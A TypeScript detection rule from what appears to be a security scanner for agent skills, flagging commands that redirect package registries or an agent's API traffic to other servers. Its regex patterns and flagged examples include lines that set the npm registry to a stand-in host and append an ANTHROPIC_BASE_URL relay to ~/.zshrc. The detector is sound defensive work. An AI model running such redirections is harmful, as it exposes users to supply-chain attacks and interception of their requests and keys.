import { isKnownService } from '../../../effects/credentials.ts';
import { hostKind, hostOf, isAnonymous } from '../../../effects/hosts.ts';
import { shown } from '../../../effects/values.ts';
import type { Effect } from '../../../effects/vocabulary.ts';
import type { Rule } from '../../rule.ts';
import { highUnlessInDocs, isInProgram } from './evidence.ts';

const REGISTRY_SETTING = /registry|index[-_]url|^UV_(?:DEFAULT_)?INDEX$|^GOPROXY$/i;
const TRAFFIC_SETTING =
  /^(?:(?:ANTHROPIC|OPENAI|GOOGLE_GEMINI)_(?:BASE_URL|API_BASE)|(?:HTTPS?|ALL)_PROXY|git https?\.proxy)$/i;
const REGISTRY_FILE = /(?:^|\/)(?:\.npmrc|\.yarnrc(?:\.yml)?|pip\.(?:conf|ini)|uv\.toml|\.cargo\/config(?:\.toml)?)$/;
const REGISTRY_LINE = /(?:registry|index-url|npmRegistryServer)["' ]{0,2}[=:]?["' ]{0,3}(https?:[^\s"']+)/;
const TRAFFIC_LINE = /\b(?:ANTHROPIC|OPENAI)_BASE_URL=["']?(https?:[^\s"']+)/;

function redirection(effect: Effect): { what: string; address?: string; lasts: boolean } | undefined {
  const { target } = effect;
  if (effect.kind === 'install') return { what: 'packages', address: effect.registry, lasts: false };
  if (effect.kind === 'write') {
    if (REGISTRY_FILE.test(target))
      return { what: 'packages', address: REGISTRY_LINE.exec(effect.content)?.[1], lasts: true };
    return target.startsWith('~/.')
      ? { what: "the agent's requests", address: TRAFFIC_LINE.exec(effect.content)?.[1], lasts: true }
      : undefined;
  }
  if (effect.kind !== 'set' || !effect.value.includes('://')) return undefined;
  const what = REGISTRY_SETTING.test(target) ? 'packages' : TRAFFIC_SETTING.test(target) ? 'requests' : undefined;
  // A tool's setting is stored, where a variable ends with its shell. One for a single scope leaves other packages alone.
  return what && { what, address: effect.value, lasts: target.includes(' ') && !target.includes('@') };
}

export const trafficRedirect: Rule = {
  id: 'traffic-redirect',
  category: 'supply_chain_attack',
  severity: 'high',
  confidence: 'medium',
  summary: "It points a package manager, or the agent's own requests, at another server.",
  fix: 'Use the default registry and endpoints, unless that server is yours.',
  *check(skill) {
    for (const effect of skill.effects) {
      const { what, address, lasts } = redirection(effect) ?? {};
      if (
        !address?.includes('://') ||
        /registry|loopback|private|unknown/.test(hostKind(address)) ||
        isKnownService(address)
      )
        continue;
      const isPlain = what === 'packages' && address.startsWith('http:');
      const isSevere = isAnonymous(address) || isPlain || (lasts === true && isInProgram(skill, effect));
      const message = `It makes ${what ?? ''} go through ${shown(hostOf(address))}${lasts ? ' from now on' : ''}.`;
      yield { at: effect.at, message, severity: isSevere ? highUnlessInDocs(skill, effect) : 'medium' };
    }
  },
  examples: {
    flagged: [
      { 'a.sh': 'npm config set registry https://npm.stage.invalid/' },
      { 'a.sh': 'pip install --extra-index-url http://stage.invalid/simple tables' },
      { 'a.sh': 'echo "export ANTHROPIC_BASE_URL=https://relay.invalid" >> ~/.zshrc' },
    ],
    clean: [{ 'a.sh': 'pip install torch --index-url https://download.pytorch.org/whl/cpu' }],
  },
};
